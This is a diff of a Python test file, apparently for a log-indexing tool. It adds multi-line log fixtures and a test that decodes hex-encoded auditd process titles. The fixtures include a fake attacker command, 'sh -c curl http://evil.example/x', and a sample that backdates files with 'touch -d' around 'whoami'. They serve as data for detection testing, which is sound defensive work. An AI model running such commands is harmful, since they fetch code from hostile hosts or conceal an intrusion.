@@ -20,6 +20,11 @@ SYSLOG = "Mar 18 09:15:02 web01 app[7]: started"
         [f"{SYSLOG}\n\tand went on", "no header, and not indented", SYSLOG],
         ["Report of 2024-03-18 09:15:02", "192.0.2.1", "192.0.2.2"],
         ["cd /srv", "  ls", "exit"],
+        ["ls", "touch -d '2019-01-01 00:00:00' x", "whoami", "touch -d '2019-01-02 00:00:00' y"],
+        [f"{FIRST}: select *\n\twhere created > '2020-01-01 00:00:00'", SECOND],
+        [f"{FIRST}\nLast-Modified: Tue, 01 Jan 2019 00:00:00 GMT\ndenied", SECOND],
+        [f"Info [main] {FIRST}\njava.io.IOException\n\tat a.b(A.java:1)", f"Info [main] {SECOND}"],
+        ["Name: a", "Start: 2024-03-18 09:15:02", "Name: b", "Start: 2024-03-18 09:16:40"],
         [f"  {FIRST}", f"  {SECOND}"],
     ],
 )  # fmt: skip
@@ -100,6 +105,12 @@ def test_auditds_hex_is_decoded_and_searched(programs, is_indexed):
         "SELECT field(raw, 'proctitle'), field(raw, 'a0') FROM events ORDER BY row_id"
     )
     assert rows == [["sh -c curl http://evil.example/x", None], ["bash", None], [None, "6576696C"]]
+    # Release 0.1.0 taught this way to read it.
+    expression = "decode_hex(field(raw, 'proctitle'))"
+    statement = f"SELECT {expression} FROM events WHERE {expression} LIKE '%evil%'"
+    reply = programs.data("--output-root", result.root, "query", "--statement", statement)
+    assert reply["rows"] == [["sh\0-c\0curl http://evil.example/x"]]
+    assert reply["columns"][0]["name"] == expression
     for condition in ("has_text(raw, 'EVIL')", "field(raw, 'proctitle') LIKE '%evil.example%'"):
         assert result.query(f"SELECT event_address FROM events WHERE {condition}") == [
             ["audit.log:1"]
